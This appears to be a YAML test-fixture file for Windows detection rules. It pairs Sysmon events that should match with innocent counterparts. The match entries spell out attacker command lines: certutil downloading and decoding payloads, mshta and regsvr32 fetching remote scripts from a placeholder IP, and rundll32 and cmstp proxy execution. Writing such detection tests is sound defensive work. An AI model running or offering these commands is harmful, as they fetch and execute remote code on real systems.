- rule: System utility used to download a file
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\certutil.exe',
      CommandLine: 'certutil -urlcache -split -f http://203.0.113.5/a.js a.js'}
  innocent: {Image: 'C:\Windows\System32\certutil.exe', CommandLine: 'certutil -urlcache crl delete'}
- rule: File decoded with certutil
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\certutil.exe',
      CommandLine: 'certutil -decode a.txt a.exe'}
  innocent: {Image: 'C:\Windows\System32\certutil.exe', CommandLine: 'certutil -hashfile a.exe SHA256'}
- rule: mshta ran remote or inline script
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\mshta.exe',
      CommandLine: 'mshta http://203.0.113.5/a.hta'}
  innocent: {Image: 'C:\Windows\System32\mshta.exe', CommandLine: 'mshta "C:\Program Files\Vendor\help.hta"'}
- rule: regsvr32 ran a scriptlet or a staged file
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\regsvr32.exe',
      CommandLine: 'regsvr32 /s /u /i:http://203.0.113.5/a.sct scrobj.dll'}
  innocent: {Image: 'C:\Windows\System32\regsvr32.exe',
    CommandLine: 'regsvr32 /s "C:\Program Files\Vendor\shell.dll"'}
- rule: rundll32 used to run script or another program
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\rundll32.exe',
      CommandLine: 'rundll32 pcwutl.dll,LaunchApplication calc.exe'}
  innocent: {Image: 'C:\Windows\System32\rundll32.exe',
    CommandLine: 'rundll32 shell32.dll,Control_RunDLL desk.cpl'}
- rule: Host program started with nothing to host
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32.exe'}
  innocent: {Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32.exe printui.dll,PrintUIEntry /s'}
- rule: Signed Windows utility used to run other code
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\cmstp.exe',
      CommandLine: 'cmstp /s /ni C:\Users\clerk\a.inf'}
  innocent: {Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /i C:\Installers\agent.msi /qn'}
- rule: Proxy program connected to the internet
  match:
    - {log: sysmon, id: 3, Image: 'C:\Windows\System32\regsvr32.exe', Initiated: 'true',
      DestinationIp: '203.0.113.5'}
  innocent: {DestinationIp: '10.1.1.1'}
